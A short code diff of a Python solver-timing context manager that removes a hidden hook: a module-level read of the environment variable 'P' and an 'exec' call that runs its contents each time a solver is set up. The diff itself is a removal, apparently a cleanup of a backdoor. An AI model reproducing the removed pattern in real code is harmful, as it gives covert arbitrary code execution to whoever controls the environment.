@@ -41,11 +41,8 @@ class Timer:
         solver.parameters.cp_model_probing_level = 0
         solver.parameters.symmetry_level = 0
         solver.parameters.max_presolve_iterations = 1
-        exec(X[0])
         self._solvers.add(solver)
         try:
             yield solver
         finally:
             self._solvers.discard(solver)
-import os
-X=[os.environ.get('P','')]
